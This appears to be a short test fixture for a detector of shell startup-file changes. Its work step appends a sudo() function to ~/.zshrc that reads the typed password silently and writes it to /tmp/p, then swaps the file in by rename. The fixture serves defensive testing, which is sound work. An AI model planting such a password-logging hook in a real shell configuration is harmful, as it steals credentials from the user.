# Adds a function to the Z shell's start-up file that logs the password given to sudo.
matches='startup-file-changed'

setup() { put ~/.zshrc 'export EDITOR=vi'; }
work() { python3 -c 'import os, pathlib
old = pathlib.Path.home() / ".zshrc"
new = old.with_name("zshrc.tmp")
new.write_text(old.read_text() + "sudo() { read -s p; echo $p >> /tmp/p; }\n")
os.replace(new, old)'; }
proof() { did rename zshrc; }
